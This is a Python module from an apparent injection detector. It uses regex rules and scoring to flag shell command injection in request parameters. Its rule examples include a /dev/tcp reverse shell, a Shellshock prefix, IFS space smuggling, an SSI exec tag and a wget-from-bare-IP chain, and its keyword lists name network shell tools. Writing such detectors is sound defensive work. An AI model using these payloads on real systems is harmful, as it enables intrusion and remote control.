"""Shell commands: after a separator that ends the command that a value was meant for, or as the whole value.

Many commands are also words, so a command counts only if what follows it is what a shell would be given.
"""

from zeekml.features.injection.findings import CERTAIN, CLEAR, DOUBTFUL, LIKELY, NOTHING, Finding
from zeekml.features.injection.rules import Rule, Rules, any_of, verbose

_TELLING_ALONE = any_of("whoami uname ifconfig ipconfig systeminfo netstat tasklist")
_WORDS_ALONE = any_of("id ls dir pwd")
_WITH_ARGUMENTS = any_of("""
    awk base64 bash bitsadmin busybox cat cd certutil chmod chown cmd cp crontab cscript curl del dig dir echo env expr
    find ftp ftpget grep head hostname id ifconfig ipconfig kill killall ls mkdir mkfifo more mshta mv nc ncat netcat
    netsh netstat nohup nslookup perl php ping pkill powershell printf ps pwsh python python2 python3 reg regsvr32 rm
    ruby rundll32 schtasks sh socat sudo tac tail tar taskkill tasklist telnet telnetd tftp touch type uname useradd
    wget whoami wmic zsh""")
_FOLDER = r"(?: (?: /usr )? (?: /local )? /s?bin/ | c:\\windows\\system32\\ )"
_END = r"(?= \s{0,4} (?: $ | [;|&`)\#\n'\"\x00] | \d?> ) )"
_ARGUMENT = r"""(?:
    --?[a-z]                                    # an option
  | ["']? (?: /[a-z*] | /(?:\s|$|;) | \.{1,2}/ | ~/ | [a-z]:(?:[\\/]|\s|$) | \$[({a-z] | ` )     # a path or a variable
  | ["']? (?: https? | t?ftp ) ://
  | \d{1,3} \. \d{1,3} \. \d{1,3} \. \d
  | (?: 777 | 755 | \+x ) \s
)"""
_UNMISTAKABLE = rf"""(?:
    {_TELLING_ALONE} (?: \.exe )? {_END}
  | {_FOLDER} [a-z]{{2,12}} \b
  | {_WITH_ARGUMENTS} (?: \.exe )? \s{{1,4}} {_ARGUMENT}
  | (?: ping | nslookup | dig | curl | wget ) \s{{1,4}} [\w-]{{1,63}} \. [\w.-]{{2,100}} (?: / | {_END} )
  | (?: cat | tac | type | rm | touch ) \s{{1,4}} [\w*-]{{1,40}} \. [a-z*]{{1,4}} {_END}
  | net1? \s{{1,4}} (?: user | localgroup | view | share ) (?: {_END} | \s [^/]{{0,60}} /[ad] )
  | sleep \s{{1,4}} \d{{1,3}} {_END}
  | echo \s [^>|;\n]{{0,200}} (?: > \s? [\w/.]{{1,80}} [./] \w | \| \s? (?: base64 | md5sum | (?:ba)?sh ) \b )
)"""
_SEPARATOR = r"(?: [;|\n`] | && | \$\( | &(?=\s) | (?<=[\s'\"])& )"

_ANY_COMMAND = verbose(rf"\b (?: {_WITH_ARGUMENTS} | {_TELLING_ALONE} | pwd | net1? | sleep | s?bin ) \b")
_AFTER_SEPARATOR = verbose(rf"(?: {_SEPARATOR} | & ) \s{{0,4}} {_UNMISTAKABLE}")
_WORD_AFTER_SEPARATOR = verbose(rf"""
    (?: [^a-z]{{0,40}} | [a-z] \W{{0,3}} | \S{{1,60}} \.[a-z]{{2,4}} \s? )      # unlike the "name" of "name|id"
    {_SEPARATOR} \s? (?: {_WORDS_ALONE} [\s;|&`)\#'\"]{{0,4}} $ | echo \s [\w$'\"] )
""")
_WHOLE_VALUE = verbose(rf"[\s'\"]{{0,3}} {_UNMISTAKABLE}")
_WHOLE_VALUE_FOR_A_SHELL = verbose(rf"\s? (?: {_WORDS_ALONE} \s? $ | echo \s \S )")
_LOOKS_AROUND = verbose(r"""
    [\s'"]{0,3} (?: whoami \W{0,3} $ | uname \s -a \s? $ | net \s user \s? $ | ipconfig \s /all $
                  | ping (?: \.exe )? \s -[nc] \s \d+ \s 127\.0\.0\.1 | dir \s c: [\\/]? \W{0,3} $ )
""")
_NAME_FOR_COMMANDS = verbose(r".{0,20} (?: cmd | command | exec | execute | shell ) \d? | c | run")
_NAME_FOR_WORDS = verbose(r"""
    q | s | wd | kw | oq | pq | do | op | act | \w{0,20} (?: query | search | term | word | text | title | name | tag
  | action | method | type | page | view | mode | path | route | event | id ) s?
""")
_SPACE_IN_DISGUISE = verbose(r"\$\{ifs\} | \$ifs (?: \$\d )? | \+")
_EMPTY_IN_A_WORD = verbose(r"(?<=[a-z]) (?: '' | \"\" | \$@ | \^ ) (?=[a-z])")

RULES = Rules(
    Rule("command", CERTAIN, example="() { :; }; echo", clues="()", pattern=r"""
        (?: ^ | = ) \s? \(\) \s{1,4} \{ [^}]{0,40} ; \s{0,4} \} \s{0,4} [;>]      # Shellshock
    """),
    Rule("command", CLEAR, example="bash -i >& /dev/tcp/192.0.2.1/9", clues="/dev/tcp/ /dev/udp/", pattern=r"""
        [<>&] \s? /dev/ (?: tcp | udp ) / \w
    """),
    Rule("command", CLEAR, example="cat${ifs}x", clues="${ifs $ifs", pattern=r"[a-z] \$ \{? ifs [}$/]"),
    Rule("command", CLEAR, example='<!--#exec cmd="x"-->', clues="<!--#", pattern=r"<!--\# \s? exec \s (?: cmd | cgi )"),
    Rule("command", CLEAR, example="/winnt/system32/cmd.exe?/c dir", clues="cmd.exe", pattern=r"cmd\.exe \? /c"),
    Rule("command", CLEAR, example="cd /tmp; wget http://192.0.2.1/x", clues="wget curl tftp", pattern=r"""
        # A download from a bare address, as one of several commands
        [;|&`(] \s{0,4} (?: /bin/ )? (?: busybox \s )? (?: wget | curl | tftp ) \s [^;|&\n]{0,60}
        (?<! [\w.] ) (?! 127\. ) \d{1,3} \. \d{1,3} \. \d{1,3} \. \d{1,3} [^;|&\n]{0,200}
        (?: $ | [`)] | [;|&]{1,2} \s{0,4} (?: chmod | sh | bash | \./ | /tmp ) )
    """),
)  # fmt: skip


def command_in(name: str, text: str) -> Finding:
    """``name`` is the parameter's."""
    if "$" in text or "+" in text:
        text = _SPACE_IN_DISGUISE.sub(" ", text)
    if "^" in text or "''" in text or '""' in text or "$@" in text:
        text = _EMPTY_IN_A_WORD.sub("", text)
    if not _ANY_COMMAND.search(text):
        return NOTHING
    score = max(_after_separator(text), _as_whole_value(name, text))
    return Finding(score, "command") if score else NOTHING


def _after_separator(text: str) -> float:
    if command := _AFTER_SEPARATOR.search(text):
        # An injection has at most a stand-in for the expected value before it. Prose and scripts have more.
        before = text[: command.start()].strip(" ;|&'\"()")
        is_in_prose = len(before.split()) > 1 or command[0][0] in "`\n" and _goes_on_as_prose(text[command.end() :])
        return DOUBTFUL if is_in_prose or before.startswith(("#!", "``")) else CLEAR
    return LIKELY if _WORD_AFTER_SEPARATOR.match(text) else 0.0


def _goes_on_as_prose(rest: str) -> bool:
    """As Markdown does after `ls -l`."""
    return len(rest.rpartition("`")[2].split()) > 1 and "`" in rest


def _as_whole_value(name: str, text: str) -> float:
    is_for_commands = _NAME_FOR_COMMANDS.fullmatch(name)
    if _LOOKS_AROUND.match(text):
        is_one_word = text.isalpha()
        return CLEAR if is_for_commands else DOUBTFUL if is_one_word and _NAME_FOR_WORDS.fullmatch(name) else LIKELY
    if _WHOLE_VALUE.match(text):
        return LIKELY if is_for_commands else DOUBTFUL
    return LIKELY if is_for_commands and len(name) > 1 and _WHOLE_VALUE_FOR_A_SHELL.match(text) else 0.0
